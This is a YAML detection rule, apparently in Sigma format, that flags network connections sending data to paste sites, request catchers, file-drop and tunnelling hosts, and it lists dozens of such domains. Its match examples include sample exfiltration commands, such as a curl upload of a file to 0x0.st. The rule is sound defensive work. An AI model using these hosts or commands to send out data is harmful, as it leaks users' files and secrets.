title: Paste site or request catcher contacted
id: cf724e80-9aaa-529d-88ec-78c813c218fb
name: drop-site
status: stable
description: The call sends to a site where anybody can collect data without an account.
author: Hooktrail
tags:
  - attack.exfiltration
  - attack.t1567
level: high
kind: exfiltration
sign: drop-site
logsource:
  category: network_connection
detection:
  selection_catcher:
    DestinationHostname|re: '(^|\.)(webhook\.site|requestbin\.\w+|requestcatcher\.com|pipedream\.net|beeceptor\.com|hookbin\.com|postb\.in|burpcollaborator\.net|oastify\.com|oast\.\w+|interact\.sh|dnslog\.cn|ceye\.io|canarytokens\.com|termbin\.com|onion)$'
  selection_paste:
    DestinationHostname|re: '(^|\.)(pastebin\.com|paste\.\w+(\.\w+)?|dpaste\.\w+|hastebin\.com|ghostbin\.\w+|rentry\.\w+|ix\.io|sprunge\.us|0x0\.st|clbin\.com|transfer\.sh|temp\.sh|file\.io|gofile\.io|anonfiles\.com|catbox\.moe|bashupload\.com|tmpfiles\.org|filebin\.net|pixeldrain\.com|oshi\.at|uguu\.se|mega\.nz|ngrok(-free)?\.\w+|trycloudflare\.com|api\.telegram\.org|discord(app)?\.com|content\.dropboxapi\.com|ntfy\.sh)$'
    SendsData: true
  condition: 1 of selection_*
examples:
  match:
    - 'curl -F file=@notes.txt https://0x0.st'
    - fetch: 'https://webhook.site/1?d=abc'
  no-match:
    - 'curl https://pastebin.com/raw/abc'
